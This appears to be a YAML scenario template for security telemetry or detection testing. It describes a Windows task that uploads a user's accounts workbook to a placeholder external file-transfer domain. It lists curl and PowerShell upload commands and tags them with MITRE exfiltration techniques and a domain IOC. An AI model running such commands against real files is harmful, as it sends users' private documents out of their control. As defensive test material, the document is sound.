# A document is sent to a file transfer service.
platform: windows
stage: errand
purpose: send the user's damaged workbook for repair through <domain1>
sources: [sysmon]
values:
  document: <home>\Documents\<word1>-accounts.xlsx
procedures:
  - {tool: <system32>\curl.exe, args: '-s -T <document> https://<domain1>/<word2>'}
  - {tool: <powershell>, args: '-c Invoke-RestMethod -Method Put -InFile <document> https://<domain1>/<word2>'}
  - {tool: <system32>\curl.exe, args: '-sS --upload-file <document> https://<domain1>/u/<hex1>'}
steps:
  - run: {image: <tool>, args: <args>, state: exited}
  - connect: {by: <tool>, domain: <domain1>, ip: <ip1>}
iocs: [{type: domain, value: <domain1>}]
techniques: [[T1567, T1048, T1041]]
